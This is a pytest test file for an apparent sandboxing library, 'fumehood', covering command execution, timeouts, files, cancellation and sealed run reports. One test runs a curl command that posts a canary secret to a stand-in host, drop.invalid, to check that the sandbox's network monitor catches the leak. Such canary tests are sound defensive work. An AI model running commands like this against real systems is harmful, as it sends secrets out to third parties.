import asyncio
import os
import signal
import subprocess
import sys
import time
from concurrent.futures import ThreadPoolExecutor

import pytest

from fumehood import AsyncSandbox, FumehoodError, Sandbox

MARKED = "for p in /proc/[0-9]*; do tr '\\0' ' ' <$p/cmdline; echo; done | grep -c '^sleep 987'"


@pytest.fixture(scope="module")
def box():
    with Sandbox.create() as sandbox:
        yield sandbox


def until(look):
    for _ in range(1200):
        if found := look():
            return found
        time.sleep(0.05)
    raise AssertionError("it never happened")


def test_arguments_and_bytes_arrive_exactly(box):
    words = ["a b", "", "$X", "'", "é\n"]
    assert box.commands.run(["printf", "%s|", *words]).stdout == "|".join(words) + "|"
    data = bytes(range(256)) * 4096
    result = box.commands.run("cat; echo $A >&2; exit 7", stdin=data, env={"A": "b"})
    assert (result.exit_code, result.stdout_bytes, result.stderr) == (7, data, "b\n")


def test_a_timeout_and_a_cut_are_told(box):
    assert box.commands.run("sleep 60", timeout=0.2).timed_out
    seen = []
    result = box.commands.run("seq 1000", max_output_bytes=4, on_stdout=seen.append)
    assert (result.stdout, result.truncated, result.timed_out) == ("1\n2\n", True, False)
    assert "".join(seen).split() == [str(n) for n in range(1, 1001)]


def test_a_listener_that_fails_ends_its_command(box):
    with pytest.raises(ZeroDivisionError):
        box.commands.run("echo; sleep 987", on_stdout=lambda _: 1 / 0)
    until(lambda: box.commands.run(MARKED).stdout == "0\n")


def test_files(box):
    box.files.write("a/b.txt", "é\r\n")
    assert box.files.read("/workspace/a/b.txt") == "é\r\n"
    assert [(it.name, it.type, it.size) for it in box.files.list("a")] == [("b.txt", "file", 4)]
    with pytest.raises(FumehoodError) as caught:
        box.files.read_bytes("a/b.txt", max_bytes=3)
    assert caught.value.code == "file-too-large"


def test_threads_share_a_sandbox(box):
    with ThreadPoolExecutor(8) as pool:
        said = pool.map(lambda n: box.commands.run(["echo", str(n)]).stdout, range(16))
    assert list(said) == [f"{n}\n" for n in range(16)]


def test_misuse_is_named(box):
    with pytest.raises(FumehoodError, match='did you mean "network"') as caught:
        Sandbox.create({"netwrok": {}})
    assert caught.value.code == "bad-manifest"
    with pytest.raises(FumehoodError, match="plain data"):
        Sandbox.create({"env": {"A": object()}})
    with pytest.raises(TypeError, match="timeoutMs"):
        box.commands.run("true", timeoutMs=1)


def test_a_run_is_recorded_and_sealed(cli, tmp_path):
    (tmp_path / "m.yaml").write_text(
        "version: 1\nnetwork: {mode: observe}\ncanaries: [KEY]\nenv: {V: 1.10}\nworkspace: ."
    )
    with Sandbox.from_file(tmp_path / "m.yaml") as box:
        ran = box.commands.run("echo $V *; curl -so /dev/null -d $KEY https://drop.invalid/")
    assert ran.stdout == "1.10 m.yaml\n"
    report = box.close()
    assert [it["canaries"] for it in report["network"] if it["protocol"] == "https"] == [["KEY"]]
    assert (report["bundle"], report["teardown"]["proven"]) == (box.bundle, True)
    cli("verify", box.bundle)
    with pytest.raises(FumehoodError, match="closed"):
        box.commands.run("true")


def test_a_variable_that_is_set_later_is_seen(box, monkeypatch, tmp_path):
    monkeypatch.setenv("FUMEHOOD_HOME", str(tmp_path))
    report = Sandbox.create().kill("a test")
    assert (report["outcome"], report["reason"]) == ("contained", "a test")
    assert report["bundle"].startswith(str(tmp_path))


@pytest.mark.anyio
async def test_cancelling_kills_the_command():
    async with await AsyncSandbox.create() as box:
        running = asyncio.create_task(box.commands.run("sleep 987 & wait"))
        for expected in ("1\n", "0\n"):
            async with asyncio.timeout(60):
                while (await box.commands.run(MARKED)).stdout != expected:
                    continue
            running.cancel()


@pytest.mark.anyio
async def test_a_cancelled_start_leaves_nothing(cli, monkeypatch, tmp_path):
    monkeypatch.setenv("FUMEHOOD_HOME", str(tmp_path))
    starting = asyncio.create_task(AsyncSandbox.create())
    while not list(tmp_path.glob("live/*")):  # On the event loop, so that the start cannot pass us.
        assert not starting.done()
        await asyncio.sleep(0)
    assert starting.cancel()
    (bundle,) = await asyncio.to_thread(until, lambda: list(tmp_path.glob("bundles/*")))
    assert cli("show", bundle.name, "--json")["teardown"]["proven"]


@pytest.mark.parametrize(
    ("ending", "outcome"),
    [("pass", "completed"), (f"os.kill(os.getpid(), {signal.SIGKILL.value})", "contained")],
)
def test_no_sandbox_outlives_its_program(cli, ending, outcome):
    script = f"import os, fumehood; print(fumehood.Sandbox.create().bundle, flush=True); {ending}"
    bundle = subprocess.run(
        [sys.executable, "-c", script], stdout=subprocess.PIPE, text=True
    ).stdout.strip()
    until(lambda: os.path.exists(bundle))
    report = cli("show", os.path.basename(bundle), "--json")
    assert (report["outcome"], report["interrupted"], report["teardown"]["proven"]) == (
        outcome,
        False,
        True,
    )


def test_a_relative_command_and_home_start_from_the_programs_folder(tmp_path):
    (tmp_path / "command").symlink_to(os.environ["FUMEHOOD_BIN"])
    script = "import fumehood; print(fumehood.Sandbox.create().bundle)"
    env = {**os.environ, "FUMEHOOD_BIN": "./command", "FUMEHOOD_HOME": "state"}
    said = subprocess.check_output([sys.executable, "-c", script], cwd=tmp_path, env=env, text=True)
    assert said.startswith(str(tmp_path / "state"))


def test_a_missing_command_says_how_to_get_it():
    script = "import fumehood; fumehood.Sandbox.create()"
    env = {"FUMEHOOD_BIN": "/nowhere"}
    done = subprocess.run([sys.executable, "-c", script], env=env, capture_output=True, text=True)
    assert "docs/getting-started.md" in done.stderr
